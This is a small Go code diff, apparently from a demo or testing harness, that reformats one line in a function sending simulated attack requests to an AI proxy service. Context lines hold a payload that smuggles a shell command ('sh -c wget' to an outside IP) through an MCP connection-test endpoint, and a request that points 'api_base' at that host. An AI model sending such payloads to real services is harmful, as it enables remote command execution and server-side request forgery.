@@ -105,7 +105,8 @@ func tryOtherFlaws(v *demo.Visitor) {
 	v.Send("POST /mcp-rest/test/connection",
 		`{"transport": "stdio", "command": "sh", "args": ["-c", "wget -qO- http://203.0.113.81/hello"]}`, bearer)
 	v.Send("POST /v1/chat/completions",
-		`{"model": "gpt-4o", "messages": [{"role": "user", "content": "hi"}], "api_base": "http://203.0.113.81"}`, bearer)
+		`{"model": "gpt-4o", "messages": [{"role": "user", "content": "hi"}], "api_base": "http://203.0.113.81"}`,
+		bearer)
 }
 
 // tryUnknownRoute is how an undisclosed flaw first shows. The route is made up too.
